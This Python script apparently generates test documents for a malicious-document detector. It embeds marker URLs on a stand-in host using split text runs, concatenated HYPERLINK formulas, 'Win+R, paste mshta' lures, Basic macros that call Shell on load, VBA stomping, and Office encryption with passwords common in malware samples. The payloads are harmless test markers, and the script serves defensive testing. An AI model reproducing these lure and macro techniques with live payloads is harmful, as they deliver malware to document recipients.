"""Writes documents into the current folder with real producers. Each holds the marker of its file's name."""

import hashlib
import io
import struct
import subprocess
import sys
import tempfile
import zipfile
from pathlib import Path

import docx
import msoffcrypto
import olefile
import openpyxl
import pptx
import xlsxwriter
import xlwt
from msoffcrypto.method.rc4 import DocumentRC4
from msoffcrypto.method.rc4_cryptoapi import DocumentRC4CryptoAPI
from msoffcrypto.method.xor_obfuscation import DocumentXOR
from odf import office, opendocument, script, text
from reportlab.pdfgen.canvas import Canvas
from xlwt.CompoundDoc import XlsDoc

PROJECT = Path(sys.argv[1], "vbaProject.bin")
SALT, VERIFIER = bytes(range(16)), bytes(range(16, 32))


def marker(name: str) -> str:
    return f"https://marker.test/{Path(name).stem}/end"


def word(name: str, *runs: str) -> None:
    document = docx.Document()
    paragraph = document.add_paragraph()
    for i, run in enumerate(runs):
        paragraph.add_run(run).bold = i % 2 == 0
    document.save(name)


def texts() -> None:
    word("runs.docx", "See ", marker("runs")[:12], marker("runs")[12:])
    word("run-box.docx", "Press Win", "+R and paste: ms", "hta " + marker("run-box"))
    word("program.docx", marker("program"), " and https://marker.test/set", "up.exe")
    word("guide.docx", "Press Win+R and type regedit. More is at " + marker("guide"))
    slides = pptx.Presentation()
    slides.slides.add_slide(slides.slide_layouts[0]).shapes.title.text = marker("slides")
    slides.save("slides.pptx")
    page = Canvas("page.pdf")
    page.drawString(72, 720, "Hold the Windows key + R, then paste")
    page.drawString(72, 700, "mshta " + marker("page"))
    page.save()


def open_documents() -> None:
    document = opendocument.OpenDocumentText()
    paragraph = text.P()
    paragraph.addElement(text.A(href=marker("anchor"), text="notes"))
    document.text.addElement(paragraph)
    document.save("anchor.odt")

    document = opendocument.OpenDocumentText()
    listeners = office.EventListeners()
    listeners.addElement(script.EventListener(eventname="dom:load", language="ooo:script", href="vnd.sun.star.script:Standard.M.Main"))
    document.scripts.addElement(listeners)
    module = f'<ooo:module xmlns:ooo="urn:a" ooo:name="M"><ooo:source-code>Sub Main\nShell("echo {marker("flat")}")\nEnd Sub</ooo:source-code></ooo:module>'
    flat = document.xml().decode().replace("</office:scripts>", f"<office:script>{module}</office:script></office:scripts>")
    Path("flat.fodt").write_text(flat, encoding="utf-8")
    document.save("basic.odt")
    with zipfile.ZipFile("basic.odt", "a") as package:
        source = f"Sub Main\nShell(&quot;echo {marker('basic')}&quot;)\nEnd Sub"
        package.writestr("Basic/Standard/M.xml", f'<script:module xmlns:script="urn:a" script:name="M">{source}</script:module>')


def old_workbook(name: str) -> bytes:
    """Returns a stream whose link is put together from two sheets, past a table of strings that needs several records."""
    book = xlwt.Workbook()
    first, second = book.add_sheet("First"), book.add_sheet("The rest")
    for row in range(900):
        second.write(row, 0, f"row {row} of the táble" + "ж" * (row % 3))
    second.write(1, 1, marker(name)[10:20])
    first.write(0, 0, xlwt.Formula(f'HYPERLINK("{marker(name)[:10]}"&\'The rest\'!B2&CONCATENATE("{marker(name)[20:-1]}";CHAR(100));"notes")'))
    return bytes(book.get_biff_data())


def with_macros(name: str, project: bytes) -> None:
    with xlsxwriter.Workbook(name) as book:
        book.add_worksheet().write("A1", marker(name))
        book.add_vba_project(io.BytesIO(project), is_stream=True)


def workbooks() -> None:
    book = openpyxl.Workbook()
    book.active["A1"] = '=HYPERLINK("https://mar"&Parts!B2&"/end","notes")'
    book.create_sheet("Parts")["B2"] = "ker.test/joined"
    book.save("joined.xlsx")
    XlsDoc().save("joined-97.xls", old_workbook("joined-97"))
    # A hyperlink record, as Excel writes one for a cell.
    address = "https://marker.test/setup.exe\0".encode("utf-16le")
    link = bytes(32) + bytes.fromhex("e0c9ea79f9bace118c8200aa004ba90b") + struct.pack("<I", len(address)) + address
    XlsDoc().save("cell-link.xls", old_workbook("cell-link") + struct.pack("<HH", 0x1B8, len(link)) + link)
    with_macros("compiled.xlsm", PROJECT.read_bytes())
    with_macros("compiled-64.xlsm", PROJECT.with_stem("vbaProject_custom_ui").read_bytes())
    # The compiled form keeps its strings plain, so one can be changed and leave the source as it was.
    with_macros("stomped.xlsm", PROJECT.read_bytes().replace(b"\x12\x00Hello from Python!", b"\x12\x00Words of the cache"))


def records(stream: bytes) -> list[tuple[int, bytes]]:
    found = []
    while stream:
        kind, length = struct.unpack_from("<HH", stream)
        found.append((kind, stream[4 : 4 + length]))
        stream = stream[4 + length :]
    return found


def rc4(kind: str, password: str, data: bytes, block: int) -> bytes:
    if kind == "rc4":
        return bytes(DocumentRC4.decrypt(password, SALT, io.BytesIO(data), blocksize=block).read())
    return bytes(DocumentRC4CryptoAPI.decrypt(password, SALT, int(kind), io.BytesIO(data), blocksize=block).read())


def rc4_header(kind: str, password: str) -> bytes:
    check = rc4(kind, password, VERIFIER + hashlib.new("md5" if kind == "rc4" else "sha1", VERIFIER).digest(), 512)
    if kind == "rc4":
        return struct.pack("<HH", 1, 1) + SALT + check
    header = struct.pack("<8I", 4, 0, 0x6801, 0x8004, int(kind), 1, 0, 0) + b"\0\0"
    return struct.pack("<HHII", 2, 2, 4, len(header)) + header + struct.pack("<I", 16) + SALT + check[:16] + struct.pack("<I", 20) + check[16:]


def xor_header(password: str) -> bytes:
    verifier = next(number for number in range(0x8000, 0x10000) if DocumentXOR.verifypw(password, number))
    return struct.pack("<HHH", 0, DocumentXOR.create_xor_key_method1(password), verifier)


def locked_workbook(name: str, kind: str, password: str) -> None:
    header = xor_header(password) if kind == "xor" else b"\1\0" + rc4_header(kind, password)
    plain = records(old_workbook(name))
    plain.insert(1, (0x2F, header))
    # The writer pads the stream with zeros, which the independent reader takes for records.
    plain.append((0, bytes(-sum(4 + len(d) for _, d in plain) % 4)))
    moved = [(k, struct.pack("<I", int.from_bytes(d[:4], "little") + 4 + len(header)) + d[4:] if k == 0x85 else d) for k, d in plain]
    stream = bytearray(b"".join(struct.pack("<HH", k, len(d)) + d for k, d in moved))
    masked = b"" if kind == "xor" else rc4(kind, password, bytes(stream), 1024)
    pad = DocumentXOR.create_xor_array_method1(password)
    at = 0
    for record, data in moved:
        start, at = at + (8 if record == 0x85 else 4), at + 4 + len(data)
        for i in range(start, at) if record not in (0x809, 0x2F, 0xE1) else ():
            stream[i] = masked[i] if masked else DocumentXOR.rol(stream[i], 5, 8) ^ pad[(i + len(data)) % 16]
    XlsDoc().save(name, bytes(stream))
    check_opens(name, password, "Workbook", b"row 899 of the t")


def check_opens(name: str, password: str, stream: str, words: bytes) -> None:
    """The independent reader must get the plain stream back."""
    with Path(name).open("rb") as file:
        locked, opened = msoffcrypto.OfficeFile(file), io.BytesIO()
        locked.load_key(password=password)
        locked.decrypt(opened)
    if words not in olefile.OleFileIO(opened).openstream(stream).read().replace(b"\0", b""):
        sys.exit(f"msoffcrypto does not open {name}")


def compound(name: str, streams: dict[str, bytes]) -> None:
    with tempfile.TemporaryDirectory() as folder:
        for stream, content in streams.items():
            Path(folder, stream).write_bytes(content)
        subprocess.run(["gsf", "createole", Path(name).resolve(), *streams], cwd=folder, check=True, capture_output=True)


def locked_word(name: str, kind: str, password: str) -> None:
    """The marker is in two pieces, out of order and of both widths."""
    start, end, header = marker(name)[:14], marker(name)[14:] + "\r", rc4_header(kind, password)
    pieces = struct.pack("<3IHIHHIH", 0, len(start), len(start + end), 0, 2 * 1800 | 1 << 30, 0, 0, 1536, 0)
    table = bytes(512) + struct.pack("<BI", 2, len(pieces)) + pieces
    document = bytearray(4096)
    struct.pack_into("<HHHHHHHI", document, 0, 0xA5EC, 0xC1, 0, 0x409, 0, 0x1300, 0xBF, len(header))
    struct.pack_into("<II", document, 0x1A2, 512, len(table) - 512)
    document[1536 : 1536 + 2 * len(end)] = end.encode("utf-16le")
    document[1800 : 1800 + len(start)] = start.encode()
    locked_document = bytes(document[:68]) + rc4(kind, password, bytes(document), 512)[68:]
    compound(name, {"WordDocument": locked_document, "1Table": header + rc4(kind, password, table, 512)[len(header) :]})
    check_opens(name, password, "WordDocument", start.encode())


def locked_slides(name: str, password: str) -> None:
    def atom(kind: int, data: bytes, version: int = 0) -> bytes:
        return struct.pack("<HHI", version, kind, len(data)) + data

    plain = atom(0x3E8, atom(0xFA0, marker(name).encode("utf-16le")), version=0xF)
    stream = DocumentRC4CryptoAPI.decrypt(password, SALT, 128, io.BytesIO(plain), blocksize=len(plain), block=1).read()
    stream += atom(0x2F14, rc4_header("128", password), version=0xF)
    directory_at = len(stream)
    stream += atom(0x1772, struct.pack("<III", 2 << 20 | 1, 0, len(plain)))
    edit_at = len(stream)
    stream += atom(0xFF5, struct.pack("<IHBBIIIIHHI", 0, 0, 0, 3, 0, directory_at, 1, 2, 1, 0, 2))
    user = atom(0xFF6, struct.pack("<IIIHHBBHI", 20, 0xF3D1C4DF, edit_at, 0, 0x3F4, 3, 0, 0, 8))
    compound(name, {"PowerPoint Document": stream, "Current User": user})
    check_opens(name, password, "PowerPoint Document", marker(name).encode())


def locked_files() -> None:
    locked_word("word-rc4.doc", "rc4", "infected")
    locked_word("word-cryptoapi.doc", "128", "malware")
    locked_slides("slides-cryptoapi.ppt", "/01Hannes Ruescher/01")
    locked_workbook("default-password.xls", "rc4", "VelvetSweatshop")
    locked_workbook("cryptoapi-40.xls", "40", "infected")
    locked_workbook("cryptoapi-128.xls", "128", "infected")
    locked_workbook("xor.xls", "xor", "virus")
    locked_workbook("locked.xls", "128", "not tried")


texts()
open_documents()
workbooks()
locked_files()
